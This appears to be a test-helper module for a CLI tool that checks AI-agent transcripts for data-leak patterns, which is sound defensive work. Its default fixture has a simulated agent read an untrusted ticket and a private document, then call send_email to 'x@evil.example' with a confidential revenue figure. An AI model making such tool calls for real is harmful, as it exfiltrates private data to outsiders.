import { spawnSync } from "node:child_process";
import { mkdirSync, mkdtempSync, readFileSync, realpathSync, rmSync, writeFileSync } from "node:fs";
import { tmpdir } from "node:os";
import { dirname, join } from "node:path";
import { fileURLToPath } from "node:url";
import { onTestFinished } from "vitest";

export const ROOT = fileURLToPath(new URL("../..", import.meta.url));
export const COMMAND = join(ROOT, "dist/cli/main.js");

export const SECRET = "Q3 revenue was 41.7 million";

export const POLICY = `version: 1
tools:
  read_ticket: { legs: [untrusted] }
  read_doc: { legs: [private] }
  send_email: { legs: [outbound], destinations: [to] }
`;

export const jsonLines = (records) => `${records.map((record) => JSON.stringify(record)).join("\n")}\n`;

/** A session that calls each tool in turn. The first call is on line 2, and each takes two lines. */
export function transcript(tools, session = "s1") {
  const calls = tools.flatMap((given, index) => {
    const {
      tool,
      id = `c${index + 1}`,
      args = { to: "x@evil.example", text: SECRET },
      content = SECRET,
    } = typeof given === "string" ? { tool: given } : given;
    return [
      { type: "call", session, id, tool, args },
      { type: "result", session, call: id, content },
    ];
  });
  return jsonLines([{ type: "session", session }, ...calls]);
}

export const LEAK = ["read_ticket", "read_doc", "send_email"];

/** A folder with these files, removed when the test ends. */
export function project(files = {}) {
  const folder = realpathSync(mkdtempSync(join(tmpdir(), "trifence-test-")));
  onTestFinished(() => rmSync(folder, { recursive: true, force: true }));
  const write = (more) => {
    for (const [path, text] of Object.entries(more)) {
      mkdirSync(dirname(join(folder, path)), { recursive: true });
      writeFileSync(join(folder, path), text);
    }
  };
  write(files);
  const run = (args, env = {}) =>
    spawnSync(process.execPath, [COMMAND, ...args], {
      cwd: folder,
      encoding: "utf8",
      maxBuffer: 2 ** 28,
      env: { PATH: process.env.PATH, ...env },
    });
  return {
    folder,
    write,
    run,
    read: (path) => readFileSync(join(folder, path), "utf8"),
    report: (...args) => JSON.parse(run(["check", ...args, "--format", "json"]).stdout),
  };
}
